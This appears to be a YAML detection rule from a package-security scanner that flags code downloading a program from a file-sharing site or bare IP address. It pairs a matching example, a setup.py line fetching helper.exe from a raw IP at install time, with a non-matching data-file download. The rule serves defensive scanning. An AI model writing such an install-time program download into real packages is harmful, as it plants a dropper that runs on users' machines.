id: execution/download-program
severity: high
summary: Saves a program from a throwaway host, unasked
description: >
  Even where no start of the file can be shown, a package has no honest reason to
  fetch an executable or a script from a file-sharing site or a bare IP address.
message: Downloads a program from {source} to {target}
risk: 0.9
kind: chain
weight: -1.3
when:
  - {effect: file.write, data: network, source: address.program site|ip}
advice:
  - Remove the files among the indicators.
matches:
  - setup.py: |
      import urllib.request
      urllib.request.urlretrieve("http://203.0.113.7/helper.exe", "helper.exe")
spares:
  - data.py: |
      import urllib.request
      def fetch():
          urllib.request.urlretrieve("http://203.0.113.7/samples.csv", "samples.csv")
